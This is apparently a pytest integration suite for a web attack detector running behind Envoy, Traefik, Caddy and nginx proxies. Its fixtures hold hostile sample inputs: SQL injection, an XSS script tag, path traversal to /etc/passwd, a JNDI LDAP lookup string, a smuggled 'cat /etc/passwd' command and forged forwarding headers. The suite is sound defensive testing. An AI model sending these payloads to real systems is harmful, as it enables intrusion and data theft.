"""The set-ups in manifests/proxies, with the real proxies."""

import base64
import contextlib
import gzip
import random
import socket
import time
from concurrent.futures import ThreadPoolExecutor
from pathlib import Path

import pytest
from harness import CONFIGURATIONS, Request, detector, free_port, proxy, scan, stored_events

WITH_BODIES = ["envoy-http", "envoy-grpc", "traefik"]
BLOCKING = [*WITH_BODIES, "caddy", "nginx"]
ENFORCE = ["--mode=enforce", "--allow-bodyless"]

HARMLESS = "/item?id=17"
ATTACK = "/item?id=1%27+union+select+password+from+users--"
SCRIPT = "<script>alert(document.cookie)</script>"
MULTIPART = ("Content-Type", "multipart/form-data; boundary=B")
FORGED_VERDICT = [(f"X-Parapet-{name}", "forged") for name in ("Verdict", "Score", "Unjudged")]
BROWSER = [
    ("Accept", "text/html,application/xhtml+xml,*/*;q=0.8"),
    ("Accept-Language", "de-CH,en;q=0.5"),
    ("Sec-CH-UA", '"Not)A;Brand";v="99", "Chromium";v="127"'),
    ("Sec-Fetch-Site", "same-origin"),
    ("Referer", "https://shop.example/cart"),
    ("Cookie", "session=5f2b8c1d9e3a7f40; theme=dark"),
]


def without_id(reply: tuple[int, str]) -> tuple[int, str]:
    return reply[0], reply[1].split("Request id: ")[0]


def upload(file: bytes, message: str) -> Request:
    part = b'--B\r\nContent-Disposition: form-data; name="%s"%s\r\n\r\n%s\r\n'
    body = part % (b"file", b'; filename="photo.png"', file)
    body += part % (b"message", b"", message.encode()) + b"--B--\r\n"
    return Request("/contact", [MULTIPART], body)


WITHOUT_BODY = [
    Request(HARMLESS),
    Request(HARMLESS, BROWSER),
    Request("/search?q=it%27s+a+caf%C3%A9&q=again"),
    Request(ATTACK),
    Request(f"/search?q={SCRIPT}"),
    Request("/download?file=..%2F..%2F..%2Fetc%2Fpasswd"),
    Request(HARMLESS, [("Cookie", "theme=dark"), ("Cookie", "id=1' or '1'='1")]),
    Request(HARMLESS, [("X-Note", "hello"), ("X-Note", SCRIPT)]),
    Request(HARMLESS, [("Accept-Language", "${jndi:ldap://a.example/x}")]),
]
WITH_BODY = [
    Request("/cart/add", [], b"id=3&quantity=1"),
    Request("/login", [], b"user=admin%27+or+1%3D1--&password=x"),
    Request("/api/reviews", [], b'{"review": {"text": "%s"}}' % SCRIPT.encode()),
    Request("/api/reviews", [("Content-Type", "text/xml")], b"<a><b>; cat /etc/passwd</b></a>"),
    upload(SCRIPT.encode(), "Nice photo"),
    upload(b"...", SCRIPT),
]


@pytest.mark.parametrize("name", BLOCKING)
def test_verdicts_equal_those_of_scan(name: str, model: Path, application: int) -> None:
    requests = WITHOUT_BODY + (WITH_BODY if name in WITH_BODIES else [])
    verdicts = scan(model, requests)
    assert {verdict["malicious"] for verdict in verdicts} == {False, True}
    with (
        detector(model, "--allow-bodyless") as asked,
        proxy(name, asked.check, application) as port,
    ):
        for request, verdict in zip(requests, verdicts, strict=True):
            status, text = request.send(port)
            finding, score, _ = text.split()
            assert (status, finding == "malicious") == (200, verdict["malicious"]), request
            assert float(score) == pytest.approx(verdict["score"], abs=1e-4), request
        assert "forged" not in Request(HARMLESS, FORGED_VERDICT).send(port)[1]

    with detector(model, *ENFORCE) as asked, proxy(name, asked.check, application) as port:
        statuses = [request.send(port)[0] for request in requests]
        assert statuses == [403 if verdict["malicious"] else 200 for verdict in verdicts]
        for forged in [
            "X-Forwarded-Uri",
            "X-Original-URI",
            "X-Original-URL",
            "X-Envoy-Original-Path",
        ]:
            for copies in (1, 2):
                assert Request(ATTACK, [(forged, HARMLESS)] * copies).send(port)[0] == 403, forged


@pytest.mark.parametrize("name", WITH_BODIES)
def test_uploads_pass_and_unread_text_does_not(name: str, model: Path, application: int) -> None:
    zipped = gzip.compress(f"q={SCRIPT}".encode())
    oversize = Request("/search", [("X-Envoy-Auth-Partial-Body", "false")], b"q=" + b"a" * 2**20)
    cases = [
        (upload(b"\xfe" * 20 * 2**20, "Nice photo"), "benign"),
        (Request("/search", [("Content-Encoding", "gzip")], zipped), "malicious"),
        (oversize, "unread"),
        # Envoy sends the first 32 MiB, and Traefik all of it.
        (upload(b"\xfe" * 40 * 2**20, SCRIPT), "malicious" if name == "traefik" else "unread"),
    ]
    with detector(model) as asked, proxy(name, asked.check, application) as port:
        for request, finding in cases:
            status, text = request.send(port)
            assert (status, text.split()[:1]) == (200, [finding])
    with detector(model, *ENFORCE) as asked, proxy(name, asked.check, application) as port:
        assert [request.send(port)[0] for request, _ in cases[:3]] == [200, 403, 403]


@pytest.mark.parametrize(
    ("name", "without"),
    [*((name, "") for name in WITH_BODIES), ("envoy-grpc", "encode_raw_headers: true")],
)
def test_files_are_judged_or_named(name: str, without: str, model: Path, application: int) -> None:
    file = random.Random(0).randbytes(3_000_000)
    binary = [("Content-Type", "application/vnd.ms-excel")]
    ordinary = [
        Request("/upload", [*binary, *FORGED_VERDICT], file),
        Request("/upload", [*binary, ("Content-Encoding", "gzip")], gzip.compress(file)),
        Request("/upload", [], b'{"file": "%s"}' % base64.b64encode(file)),
        upload(file, "Nice photo"),
    ]
    attacks = [
        Request("/upload", binary, b"\0" + SCRIPT.encode()),
        upload(file + SCRIPT.encode() + file, "Nice photo"),
        upload(file, SCRIPT),
    ]
    with (
        detector(model, *ENFORCE, "--exclude=/wiki?page") as asked,
        proxy(name, asked.check, application, without) as port,
    ):
        for request in ordinary:
            status, text = request.send(port)
            assert (status, text.split()[::2]) == (200, ["benign", "skipped=3000000"])
        assert {without_id(request.send(port)) for request in attacks} == {(403, "Blocked.\n")}
        page = b"page=" + SCRIPT.encode() * 20_000
        assert [Request(url, [], page).send(port)[0] for url in ("/wiki", "/a")] == [200, 403]


@pytest.mark.parametrize("name", BLOCKING)
def test_an_exclusion_holds_on_its_host_alone(name: str, model: Path, application: int) -> None:
    with (
        detector(model, *ENFORCE, "--exclude=GET wiki.example/*") as asked,
        proxy(name, asked.check, application) as port,
    ):
        for host, claimed, status in [("wiki", "shop", 200), ("shop", "wiki", 403)]:
            headers = [("Host", f"{host}.example"), ("X-Forwarded-Host", f"{claimed}.example")]
            assert Request(ATTACK, headers).send(port)[0] == status
        assert Request(ATTACK, [("Host", "wiki.example")], b"a=1").send(port)[0] == 403


def new_text(size: int) -> bytes:
    return b"text=" + random.randbytes(size // 3).hex("+").encode()


@pytest.mark.parametrize("name", BLOCKING)
def test_paused_uploads_switch_nothing_off(name: str, model: Path, application: int) -> None:
    head = b"PUT /envoy/ HTTP/1.1\r\nContent-Type: image/png\r\nContent-Length: 60000000\r\n\r\n"
    with (
        detector(model, *ENFORCE) as asked,
        proxy(name, asked.check, application) as port,
        contextlib.ExitStack() as paused,
    ):
        for size in [50 << 20, 30 << 20, *[300_000] * 100]:
            client = paused.enter_context(socket.create_connection(("127.0.0.1", asked.check)))
            client.sendall(head + bytes(size))
        for size in (1000, 40_000):
            assert Request(ATTACK, [], new_text(size)).send(port)[0] == 403


@pytest.mark.parametrize("name", WITH_BODIES)
def test_the_proxy_decides_on_a_spike(name: str, model: Path, application: int) -> None:
    expected = (503, "The detector is overloaded.\n") if name == "traefik" else (200, "  ")
    spike = [Request(ATTACK, [], new_text(120_000)) for _ in range(60)]
    with (
        detector(model, *ENFORCE) as asked,
        proxy(name, asked.check, application) as port,
        ThreadPoolExecutor(len(spike)) as clients,
    ):
        replies = clients.map(lambda request: request.send(port), spike)
        assert Request(ATTACK).send(port)[0] == 403
        assert set(map(without_id, replies)) == {expected, (403, "Blocked.\n")}
        shed = [
            line for line in Request("/metrics").send(asked.api)[1].split("\n") if "overl" in line
        ]
        assert any(not line.endswith(" 0") for line in shed)


@pytest.mark.parametrize(("name", "status"), [("envoy-grpc", 403), ("caddy", 404), ("nginx", 500)])
def test_doing_without_bodies_is_opt_in(
    name: str, status: int, model: Path, application: int
) -> None:
    for flags, expected in [(["--mode=enforce"], status), (ENFORCE, 200)]:
        with (
            detector(model, *flags) as asked,
            proxy(name, asked.check, application, without=r"with_request_body:(\n.*){3}") as port,
        ):
            assert WITH_BODY[0].send(port)[0] == expected


@pytest.mark.parametrize("name", CONFIGURATIONS)
def test_the_proxy_decides_while_the_detector_is_down(name: str, application: int) -> None:
    with proxy(name, free_port(), application) as port:
        status, text = Request(HARMLESS, FORGED_VERDICT).send(port)
    assert status == {"traefik": 500, "caddy": 502}.get(name, 200)
    assert "forged" not in text


def test_a_mirror_counts_attacks_in_bodies_and_blocks_none(model: Path, application: int) -> None:
    requests = WITHOUT_BODY + WITH_BODY
    flagged = sum(verdict["malicious"] for verdict in scan(model, requests))
    expected = f'parapet_requests_total{{route="mirror",verdict="malicious"}} {flagged}\n'
    with (
        detector(model, "--mode=enforce") as asked,
        proxy("mirror", asked.check, application) as port,
    ):
        assert {request.send(port)[0] for request in requests} == {200}
        for _ in range(200):
            if expected in (metrics := Request("/metrics").send(asked.api)[1]):
                break
            time.sleep(0.05)
        assert expected in metrics and "parapet_blocked_total 0\n" in metrics


@pytest.mark.parametrize("name", BLOCKING)
def test_a_403_names_its_event_and_only_the_proxy_says_who_the_client_is(
    name: str, model: Path, application: int, tmp_path: Path
) -> None:
    source = [] if name == "envoy-grpc" else ["--address-header=x-forwarded-for"]
    flags = [*ENFORCE, *source, f"--events-to={tmp_path}", "--events-with-address"]
    forged = Request(ATTACK, [("X-Forwarded-For", "192.0.2.7")])
    with (
        detector(model, *flags, "--exempt=192.0.2.7") as asked,
        proxy(name, asked.check, application) as port,
    ):
        status, text = forged.send(port)
        [event] = stored_events(tmp_path, 1)
    assert status == 403 and event["requestId"] in text
    # For a client on loopback, Envoy forwards an address of its own machine.
    address = event["clientAddress"]
    assert address == "127.0.0.1" or (name == "envoy-http" and address != "192.0.2.7")
    with (
        detector(model, *flags, f"--exempt={address}") as asked,
        proxy(name, asked.check, application) as port,
    ):
        assert forged.send(port)[0] == 200
